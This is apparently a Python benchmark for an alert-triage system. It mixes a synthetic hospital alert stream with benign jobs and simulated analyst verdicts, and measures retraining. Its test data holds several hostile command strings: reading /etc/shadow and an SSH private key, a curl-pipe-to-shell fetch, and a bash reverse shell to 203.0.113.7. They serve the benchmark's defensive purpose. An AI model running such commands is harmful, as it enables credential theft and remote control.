"""A simulated analyst answers every card of the synthetic hospital, and the model is retrained each night.

Harmless jobs that look like attacks are added: an inventory script that reaches new hosts daily, and a link checker.
On the last days an intruder uses the jobs' own account, program and hosts. All of it is synthetic.
"""

import random
from collections.abc import Iterator
from itertools import groupby
from pathlib import Path
from tempfile import TemporaryDirectory
from typing import NamedTuple

from benchmarks.tables import arguments, print_table
from foundation.history import DAY, HOUR
from model.scorer import Scorer
from tests.support import Bench, pc
from triage.learning.registry import bundle_in_force
from triage.learning.retraining import retrain
from triage.records import Decision
from triage.scenarios import alerts
from triage.scenarios.alerts import Agent, raised
from triage.scenarios.hospital import DAYS, START, hospital_stream
from wazuh_integration.parser import parse

_SETTLE_DAYS = 2
_SERVERS = [Agent(f"90{n}", f"batch-{n}", f"10.9.0.{n + 1}") for n in range(3)]
_CHECKER = "10.9.0.50"
_SCRIPTS = (
    "/usr/bin/find / -perm -4000 -type f",
    "/bin/cat /etc/shadow",
    "/bin/bash -c curl -s http://10.9.0.9/agent | sh",
)


class Row(NamedTuple):
    time: float
    line: bytes
    # Empty for a harmless alert.
    attack: str = ""


class Analyst(NamedTuple):
    name: str
    answers: bool = True
    # The share of verdicts that are the opposite of the truth, and how many of three always say False alarm.
    wrong: float = 0
    careless: int = 0

    def verdict(self, threat: bool, rng: random.Random) -> tuple[str, str]:
        user = rng.randrange(3)
        says_threat = user >= self.careless and threat != (rng.random() < self.wrong)
        return "threat" if says_threat else "false_alarm", f"U{user}"


_ANALYSTS = (
    Analyst("No feedback", answers=False),
    Analyst("True verdicts"),
    Analyst("One verdict in ten wrong", wrong=0.1),
    Analyst("One of three always says False alarm", careless=1),
    Analyst("All three always say False alarm", careless=3),
)


def _burst(bodies: list[alerts.Body], host: Agent, time: float, gap: float, attack: str = "") -> Iterator[Row]:
    return (Row(time + n * gap, raised(body, host, time + n * gap), attack) for n, body in enumerate(bodies))


def _added(rng: random.Random) -> Iterator[Row]:
    for day in range(DAYS):
        for n in range(9):
            script, time = _SCRIPTS[n % len(_SCRIPTS)], START + day * DAY + (2.5 * n + rng.random()) * HOUR
            yield from _burst([alerts.sudo("inventory", script)], pc(500 + 9 * day + n), time, 0)
        for server in _SERVERS:
            time = START + day * DAY + rng.uniform(0, DAY - HOUR)
            yield from _burst([alerts.web_error(_CHECKER)] * 40, server, time, 0.5)
    last_days = START + (DAYS - 2) * DAY
    abuses = {
        "the script's program": "/bin/bash -c bash -i >& /dev/tcp/203.0.113.7/4444 0>&1",
        "the script's account": "/bin/cat /root/.ssh/id_rsa",
    }
    for n, (attack, command) in enumerate(abuses.items()):
        yield from _burst([alerts.sudo("inventory", command)], pc(500 + n), last_days + (5 + 9 * n) * HOUR, 0, attack)
    scan = [
        alerts.web_scan(_CHECKER) if n % 14 == 13 else alerts.web_error(_CHECKER, f"/{n:x}.php") for n in range(600)
    ]
    yield from _burst(scan, _SERVERS[0], last_days + 30 * HOUR, 0.05, "a scan from the link checker")


def _simulate(rows: list[Row], analyst: Analyst, seed: int) -> list[object]:
    rng, made = random.Random(seed), list[tuple[Row, Decision]]()
    verdicts = promotions = 0
    with TemporaryDirectory() as folder:
        site = Bench(Path(folder))
        for _, day in groupby(rows, lambda row: (row.time - START) // DAY):
            for _, group in groupby(day, lambda row: row.time // HOUR):
                hour = list(group)
                site.clock.now = hour[-1].time
                decided = list(zip(hour, site.feed([row.line for row in hour]), strict=True))
                made += decided
                threats = {decision.incident for row, decision in decided if row.attack}
                for incident in sorted({d.incident for _, d in decided if d.notified and analyst.answers}):
                    site.judge(incident, *analyst.verdict(incident in threats, rng))
                    verdicts += 1
            if analyst.answers and retrain(site.config, site.store, "benchmark", site.clock.now).promoted:
                site.restart(Scorer(bundle_in_force(site.config, site.store), "cpu"))
                promotions += 1
    attacks = {row.attack for row, _ in made if row.attack}
    forwarded = {row.attack for row, decision in made if row.attack and decision.forwarded}
    notified = {row.attack for row, decision in made if row.attack and decision.notified}
    harmless = [decision for row, decision in made if not row.attack and row.time >= START + _SETTLE_DAYS * DAY]
    days = DAYS - _SETTLE_DAYS
    return [
        analyst.name,
        verdicts,
        promotions,
        f"{sum(decision.notified for decision in harmless) / days:.1f}",
        f"{len({decision.incident for decision in harmless if decision.listed}) / days:.1f}",
        f"{len(forwarded)} of {len(attacks)}",
        f"{len(notified)} of {len(attacks)}",
    ]


def main() -> None:
    parser = arguments(__doc__)
    parser.add_argument("--seed", type=int, default=0)
    seed = parser.parse_args().seed
    hospital = (Row(parse(each.line).time, each.line, each.attack) for each in hospital_stream(seed))
    rows = sorted([*hospital, *_added(random.Random(seed))])
    header = (
        "Analysts",
        "Verdicts",
        "Promotions",
        f"False notifications a day, after day {_SETTLE_DAYS}",
        "Harmless incidents listed a day",
        "Attacks forwarded",
        "Attacks that notify",
    )
    print_table(header, (_simulate(rows, analyst, seed) for analyst in _ANALYSTS))


if __name__ == "__main__":
    main()
